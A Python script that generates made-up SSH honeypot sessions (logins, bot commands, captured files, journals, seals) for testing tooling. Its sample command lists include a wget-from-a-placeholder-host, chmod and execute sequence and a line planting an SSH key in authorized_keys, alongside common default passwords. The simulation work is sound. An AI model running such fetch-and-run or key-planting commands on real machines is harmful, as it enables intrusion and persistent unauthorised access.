"""Writes a format-1 store of made-up visits, for work that needs more of them than a lab can produce."""

import hashlib
import json
import random
from collections import Counter
from datetime import UTC, datetime, timedelta
from pathlib import Path
from typing import Any

CLIENTS = ["SSH-2.0-Go", "SSH-2.0-libssh2_1.11.0", "SSH-2.0-OpenSSH_9.6p1", "SSH-2.0-paramiko_3.4.0", "SSH-2.0-PuTTY"]
USERS = ["root", "admin", "ubuntu", "oracle", "test", "pi", "git", "postgres"]
PASSWORDS = ["123456", "admin", "password", "root", "raspberry", "1qaz2wsx", "changeme", "letmein"]
SCRIPTS = [
    ["uname -a"],
    ["uname -s -v -n -r -m", "nproc", "uptime"],
    ["cat /proc/cpuinfo | grep name | wc -l", "free -m", "crontab -l", "w", "top -bn1", "whoami", "df -h"],
    ["cd /tmp; wget http://192.0.2.{number}/setup.sh", "chmod +x setup.sh", "./setup.sh", "rm -f setup.sh"],
    ["mkdir -p ~/.ssh", "echo 'ssh-ed25519 " + "AAAAC3Nz" * 8 + "' >> ~/.ssh/authorized_keys"],
]


def stamp(time: datetime) -> str:
    return time.strftime("%Y-%m-%dT%H:%M:%S.%fZ")


def line(value: object) -> str:
    return json.dumps(value, separators=(",", ":")) + "\n"


def sha256(content: bytes) -> str:
    return hashlib.sha256(content).hexdigest()


def create(root: Path) -> Path:
    for name in ["journal", "sessions", "files"]:
        (root / name).mkdir(parents=True)
    (root / "FORMAT").write_text("1\n")
    return root


class Visit:
    """One connection and its session, written as a listener would."""

    def __init__(
        self, root: Path, chance: random.Random, time: datetime, source: str, client: str, honeypot: str = "demo"
    ) -> None:
        self.root, self.time, self.began, self.client = root, time, time, client
        self.id = chance.randbytes(8).hex()
        self.origin = {
            "namespace": "default",
            "honeypot": honeypot,
            "protocol": "ssh",
            "connection": chance.randbytes(6).hex(),
            "src_ip": source,
            "src_port": chance.randrange(1024, 65536),
            "dst_ip": "10.244.0.9",
            "dst_port": 22,
        }
        self.events: list[str] = []
        self.frames: list[str] = []
        self.counts = Counter({"connections": 1})
        self.indicators: dict[str, list[str]] = {"hashes": []}
        self.changes: list[dict[str, Any]] = []
        self.metadata: dict[str, Any] = {}
        self.journal(self.event("connection.opened"), self.event("client.identified", version=client))

    @property
    def directory(self) -> Path:
        return self.root / "sessions" / str(self.metadata["started"])[:10] / self.id

    def tick(self) -> str:
        self.time += timedelta(milliseconds=40)
        return stamp(self.time)

    def event(self, event_type: str, **fields: object) -> dict[str, Any]:
        event = {"time": self.tick(), "event_type": event_type, **fields, **self.origin, "seq": len(self.events) + 1}
        if self.metadata:
            event["session"] = self.id
        self.events.append(line(event))
        return event

    def frame(self, kind: str, **fields: object) -> None:
        number = self.counts["commands"]
        self.frames.append(line({"time": self.tick(), "channel": number, "command_id": number, "type": kind, **fields}))

    def journal(self, *events: dict[str, Any]) -> None:
        with (self.root / "journal" / f"{events[0]['time'][:10]}.listener.jsonl").open("a") as journal:
            journal.writelines(map(line, events))

    def refuse(self, user: str, password: str) -> None:
        self.journal(self.event("login.refused", method="password", username=user, password=password))

    def log_in(self, user: str, password: str) -> None:
        accepted = self.event("login.accepted", method="password", username=user, password=password)
        self.metadata = {"format": 1, "session": self.id, **self.origin, "username": user, "started": self.tick()}
        self.metadata["client_version"] = self.client
        self.journal(accepted, self.event("session.opened", username=user))

    def run(self, command: str, output: str = "", piped: str = "") -> None:
        self.counts["commands"] += 1
        named = {"command_id": self.counts["commands"], "command": command}
        self.event("command.started", **named, cwd="/root", channel=self.counts["commands"])
        self.frame("open", program="exec")
        for kind, data in [("stdin", piped), ("stdout", output)]:
            if data:
                self.frame(kind, data=data)
        sizes = {"stdout_bytes": len(output.encode()), "stderr_bytes": 0}
        self.event("command.finished", **named, exit_code=0, duration_ms=80, timed_out=False, **sizes)

    def write(self, path: str, content: bytes) -> str:
        name = sha256(content)
        (self.root / "files" / name).write_bytes(content)
        self.counts["files"] += 1
        self.indicators["hashes"].append(name)
        file = {"path": path, "sha256": name, "size": len(content), "mode": "0644", "file_type": "text/plain"}
        self.event("file.captured", **file, via="write")
        self.changes.append({**file, "change": "added", "kind": "file", "uid": 0, "gid": 0})
        return name

    def save(self) -> dict[str, str]:
        """Writes the session as it stands, and returns each file's hash."""
        documents = {
            "metadata.json": line({**self.metadata, "counts": self.counts, "indicators": self.indicators}),
            "events.jsonl": "".join(self.events),
            "transcript.txt": "",
            "recording.jsonl": "".join(self.frames),
            "changes.json": line({"changes": self.changes}),
        }
        self.directory.mkdir(parents=True, exist_ok=True)
        for name, text in documents.items():
            (self.directory / name).write_bytes(text.encode())
        return {name: sha256(text.encode()) for name, text in documents.items()}

    def leave(self) -> None:
        end = {"reason": "client_closed", "duration_ms": (self.time - self.began) // timedelta(milliseconds=1)}
        self.journal(self.event("connection.closed", **end))
        if self.metadata:
            closed = self.event("session.closed", **end)
            self.metadata |= {"ended": closed["time"], "end_reason": "client_closed"}
            seal = line({"format": 1, "session": self.id, "files": self.save(), "captures": self.indicators["hashes"]})
            (self.directory / "seal.json").write_text(seal)
            self.journal({**closed, "seal": sha256(seal.encode())})


def fill(root: Path, sessions: int, days: int, honeypot: str = "demo") -> Visit:
    """Bots, mostly with one of a few scripts. Returns the one visit, in the middle, that is like no other."""
    chance, start = (
        random.Random(1 if honeypot == "demo" else honeypot),
        datetime.now(UTC) - timedelta(days=days, minutes=1),
    )

    def skewed(names: list[Any]) -> Any:
        return chance.choices(names, [1 / rank for rank in range(1, len(names) + 1)])[0]

    sources = [f"{network}.{host}" for host in range(1, 255) for network in ["198.51.100", "203.0.113"]]
    for number in range(sessions):
        time = start + timedelta(days=days * number / sessions)
        visit = Visit(root, chance, time, skewed(sources), skewed(CLIENTS), honeypot)
        visit.refuse(skewed(USERS), skewed(PASSWORDS))
        visit.log_in(skewed(USERS), skewed(PASSWORDS))
        if number == sessions // 2:
            odd = visit
            visit.run("echo a needle in the haystack > /tmp/needle")
            visit.write("/tmp/needle", b"a needle in the haystack\n")
        for command in skewed(SCRIPTS):
            visit.run(command.format(number=chance.randrange(255)), "some output\n")
        if chance.random() < 0.2:
            visit.write("/tmp/setup.sh", b"echo %d\n" % chance.randrange(500))
        visit.leave()
    return odd
